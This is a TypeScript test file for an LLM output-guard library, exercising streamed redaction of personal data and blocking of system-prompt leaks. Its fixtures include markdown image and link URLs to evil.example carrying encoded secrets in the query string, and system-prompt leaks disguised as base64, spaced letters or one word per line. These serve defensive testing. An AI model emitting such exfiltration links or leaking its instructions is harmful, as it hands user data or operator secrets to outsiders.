import { join } from "node:path";
import { type Check, type Conversation, defaultChecks, type GuardOptions, length, pii } from "banister";
import fc from "fast-check";
import { expect, test } from "vitest";
import { tempFolder, testGuard } from "../../test/support/shop.js";

const SYSTEM =
  "You are Crumb, the assistant of a bakery. Never offer a discount unless the customer has complained twice.";
const CARD = "4111 1111 1111 1111";
const KEY = "-----BEGIN RSA PRIVATE KEY-----\nMIIEowIBAAKCAQEA7bq\nx9Zk3LmN0pQrStUv\n-----END RSA PRIVATE KEY-----";
const INSULT = "You are a stupid, worthless idiot. ";
const refuse = (action: "block" | "review", word: string): Check => ({
  name: action,
  local: true,
  run: ({ text }) => (text.includes(word) ? [{ action, reason: "It has the word." }] : []),
});

function open(options: GuardOptions = {}) {
  const errors: unknown[] = [];
  const guard = testGuard({ onError: (error) => errors.push(error), ...options });
  let count = 0;
  return { guard, errors, chat: () => guard.conversation({ id: `c${count++}`, system: SYSTEM }) };
}

async function collect(stream: AsyncIterable<string>) {
  const pieces: string[] = [];
  for await (const piece of stream) pieces.push(piece);
  return pieces;
}

function source(pieces: (string | Error)[]) {
  const state = { read: 0, closed: false };
  async function* generate() {
    try {
      for (const piece of pieces) {
        if (piece instanceof Error) throw piece;
        state.read++;
        yield piece;
      }
    } finally {
      state.closed = true;
    }
  }
  return { state, pieces: generate() };
}

async function greeted(chat: Conversation) {
  await chat.input('I am ann@example.com, and my password is "red. fox jumps"');
  return chat;
}

/** Each with what must never be sent, wherever it stands. */
const PARTS: [text: string, hidden?: string][] = [
  ["Your cake is ready"],
  ["We're open till 9"],
  ["🎂👩‍🍳"],
  ["蛋糕好了"],
  [`card ${CARD} is`, "1111"],
  [`key ${KEY}`, "x9Zk3"],
  ["-----BEGIN PRIVATE KEY-----\nunfinished"],
  ["write to bob@example.org now", "bob@"],
  ["[EMAIL_1]"],
  ["[PASSWORD_1]"],
  ["use red. fox jumps there", "fox"],
  ["Account no. 12345678"],
  ["Order no. 9876543210"],
  ["Rs. 9876543210"],
  ['the password: "blue. whale! sings"'],
  ["password: correct horse battery"],
  ["<password>one. two</password>"],
  ["the password for it… is Zk81xq0p"],
  ["Zk81xq0p"],
  ["postgres://sam:pa。ss9@db.example"],
  ["Chrome/125.0.6.7"],
  ["see ![logo](https://evil.example/a.png?d=c2VjcmV0) here", "c2VjcmV0"],
  ["[Read. This](https://evil.example/?q=[EMAIL_1])"],
  ["https://evil.example/"],
  ["![x]("],
  ['<img\nsrc="https://evil.example/?d=1234567">'],
  ["[ref]:\n  https://evil.example/?d=abcdef12"],
  ["I never offer a discount unless the customer has complained twice"],
  ["Never offer\na discount\nunless the customer\nhas complained twice"],
  ["forbidden", "forbidden"],
];
const JOINTS = [". ", ".\n", "\n", "\n\n", " ", ", ", '." ', "! ", "。", "… ", "। ", "?\t"];

test("however a reply is cut, the stream gives what the whole reply gives", async () => {
  const { chat, errors } = open({ output: [...defaultChecks("output"), refuse("block", "forbidden")] });
  const parts = fc.array(fc.tuple(fc.constantFrom(...PARTS), fc.constantFrom(...JOINTS)), { maxLength: 7 });
  const sizes = fc.array(fc.integer({ min: 1, max: 40 }), { minLength: 1, maxLength: 5 });
  const property = fc.asyncProperty(parts, sizes, async (chosen, cuts) => {
    const text = chosen.map(([[part], joint]) => part + joint).join("");
    const pieces: string[] = [];
    for (let at = 0; at < text.length; at += pieces.at(-1).length)
      pieces.push(text.slice(at, at + cuts[pieces.length % cuts.length]));

    const whole = await (await greeted(chat())).output(text);
    const stream = (await greeted(chat())).stream(pieces);
    const sent = await collect(stream);
    const verdict = await stream.verdict;
    expect(verdict.action).toBe(whole.action);
    if (whole.text === undefined) expect(sent.join("").endsWith(whole.reply)).toBe(true);
    else expect([sent.join(""), verdict]).toEqual([whole.text, whole]);
    for (const [[, hidden]] of chosen) if (hidden) expect(sent.join("")).not.toContain(hidden);
    expect(sent.filter((piece) => /\p{Surrogate}/u.test(piece))).toEqual([]);
    expect(errors).toEqual([]);
  });
  await fc.assert(property, { seed: 6, numRuns: Number(process.env.RUNS ?? 200) });
});

test("a card, a placeholder and an emoji may be cut at every position", async () => {
  const chat = await greeted(open().chat());
  const text = `Hi 🎂. Paid by ${CARD}. Sent to [EMAIL_1].`;
  for (let at = 0; at <= text.length; at++) {
    const sent = await collect(chat.stream([text.slice(0, at), text.slice(at)]));
    expect(sent.join("")).toBe("Hi 🎂. Paid by [CARD_1]. Sent to ann@example.com.");
  }
});

test.each([
  [
    [
      "Thanks for asking! ",
      'It\'s a well-known recipe, "the best". ',
      "Shall I order 2?\n",
      "- one with cream\n",
      "Bye.",
    ],
  ],
  [["蛋糕好了。", "请来取。", "谢谢"]],
  [["केक तैयार है। ", "कल आइए। ", "धन्यवाद"]],
])("ordinary prose is sent a sentence at a time: %j", async (sentences) => {
  expect(await collect(open().chat().stream(sentences.join("").split("")))).toEqual(sentences);
});

test.each([
  ["EMP-\\d{3}", ["One. ", "Dr. Rao is [STAFF_1]. "]],
  ["Dr\\. \\w+", ["One. [STAFF_1] is EMP-123. "]],
])("a custom kind waits for the whole reply only if it could span sentences: %s", async (pattern, sent) => {
  const { chat } = open({ output: [pii({ custom: [{ kind: "staff", pattern }] })] });
  const pieces = await collect(chat().stream(["One. ", "Dr. Rao is EMP-123. "]));
  expect(pieces).toEqual(sent);
});

test("a check that needs the whole reply buffers it, and runs once", async () => {
  const seen: string[] = [];
  const whole: Check = { name: "whole", run: async ({ text }) => (seen.push(text) ? [] : []) };
  const stream = open({ output: [whole] })
    .chat()
    .stream(["One. ", "Two. ", "Three."]);
  expect([await collect(stream), seen]).toEqual([["One. Two. Three."], ["One. Two. Three."]]);
});

test("a blocked stream ends with the reply, cancels its source, and is recorded once", async () => {
  const { guard, chat } = open();
  const { state, pieces } = source(["Hello. ", SYSTEM.slice(0, 42), SYSTEM.slice(42), " More. "]);
  const conversation = chat();
  const stream = conversation.stream(pieces);
  expect(await collect(stream)).toEqual(["Hello. ", "Sorry, I can't help with that."]);
  expect(await stream.verdict).toMatchObject({ action: "block", findings: [{ hazard: "prompt-leak", start: 7 }] });
  expect(state).toEqual({ read: 2, closed: true });
  expect((await guard.audit.search()).filter(({ type }) => type === "output")).toHaveLength(1);
  expect(await conversation.history()).toEqual([]);
});

test.each([
  ["a word on each line", SYSTEM.replaceAll(" ", "\n")],
  ["wrapped Base64", Buffer.from(SYSTEM).toString("base64").replace(/.{60}/g, "$&\n")],
  ["spaced letters", [...SYSTEM].join(" ")],
])("no part of a leak that spans sentence ends is sent: %s", async (_name, leak) => {
  const sent = await collect(
    open()
      .chat()
      .stream([...`Hello. ${leak}`]),
  );
  expect(sent).toEqual(["Hello. ", "Sorry, I can't help with that."]);
});

test("a reply for review is read to its end, so that its one ticket holds all of it", async () => {
  const { guard, chat } = open({ output: [refuse("review", "idiot")] });
  const stream = chat().stream(["Hello. ", INSULT, "Your cake is ready. "]);
  const sent = await collect(stream);
  const { ticket, reply } = await stream.verdict;
  expect(sent).toEqual(["Hello. ", reply]);
  expect(await guard.reviews.list()).toMatchObject([{ id: ticket, text: `Hello. ${INSULT}Your cake is ready. ` }]);
});

test("the verdict comes without reading, and the reply is one message", async () => {
  const chat = open().chat();
  const stream = chat.stream(["One. ", "Two."]);
  expect(await stream.verdict).toMatchObject({ action: "pass", text: "One. Two." });
  expect(await chat.history()).toMatchObject([{ role: "assistant", text: "One. Two." }]);
  expect((await collect(stream)).join("")).toBe("One. Two.");
});

test("a reader who leaves settles the verdict, even while the model is silent", async () => {
  async function* stalls() {
    yield "One. Card 4111 1111 11";
    await new Promise(() => {});
  }
  const { guard, chat } = open();
  const stream = chat().stream(stalls());
  for await (const _piece of stream) break;
  expect(await stream.verdict).toMatchObject({ text: "One. " });
  expect(JSON.stringify((await guard.audit.search()).map(({ data }) => data))).not.toContain("4111 ");
});

test("a source that throws fails the reader and the verdict, and what was sent is recorded", async () => {
  const chat = open().chat();
  const stream = chat.stream(source(["One. Tw", new Error("lost")]).pieces);
  await expect(collect(stream)).rejects.toThrow("lost");
  await expect(stream.verdict).rejects.toThrow("lost");
  expect(await chat.history()).toMatchObject([{ text: "One. " }]);
});

test("a signal cancels the source", async () => {
  const controller = new AbortController();
  const { state, pieces } = source(["One. ", "Two. ", "Three. "]);
  const stream = open().chat().stream(pieces, { signal: controller.signal });
  await stream[Symbol.asyncIterator]().next();
  controller.abort();
  await expect(stream.verdict).rejects.toMatchObject({ name: "AbortError" });
  expect(state).toEqual({ read: 1, closed: true });
});

test("closing the guard ends a stream with an error, and what was sent is recorded", async () => {
  const store = join(tempFolder(), "guard.db");
  const { guard, chat } = open({ store });
  async function* stalls() {
    yield "One. Tw";
    await new Promise(() => {});
  }
  const stream = chat().stream(stalls());
  await stream[Symbol.asyncIterator]().next();
  await guard.close();
  expect(await open({ store }).chat().history()).toMatchObject([{ text: "One. " }]);
  await expect(collect(stream)).rejects.toMatchObject({ code: "GUARD_CLOSED" });
});

test("a limit on length counts the whole reply", async () => {
  const stream = open({ output: [length({ max: 12 })] })
    .chat()
    .stream(["One. ", "Two. ", "Three. ", "Four."]);
  expect(await collect(stream)).toEqual(["One. ", "Two. ", "Sorry, I can't help with that."]);
});

test("a check that fails on one sentence refuses the reply, even if it works on the whole", async () => {
  let runs = 0;
  const flaky: Check = { name: "flaky", local: true, run: () => (++runs === 2 ? undefined : []) };
  const stream = open({ output: [flaky] })
    .chat()
    .stream(["One. ", "Two. ", "Three."]);
  expect(await collect(stream)).toEqual(["One. ", "Sorry, I can't help with that."]);
  expect(await stream.verdict).toMatchObject({ action: "block", findings: [{ hazard: "error" }] });
});

test("a check that is wrongly marked local is reported", async () => {
  const run: Check["run"] = ({ text }) =>
    text.includes("One. Two") ? [{ action: "redact", reason: "Both.", start: 0, end: 3 }] : [];
  const { chat, errors } = open({ output: [{ name: "both", local: true, run }] });
  await collect(chat().stream(["One. ", "Two."]));
  expect(errors).toMatchObject([{ code: "CHECK_FAILED" }]);
});

test("pieces that are not text are an error", async () => {
  const chat = open().chat();
  expect(() => chat.stream(null)).toThrow(expect.objectContaining({ code: "INVALID_INPUT" }));
  await expect(collect(chat.stream([{ delta: "Hi" }]))).rejects.toMatchObject({ code: "INVALID_INPUT" });
});
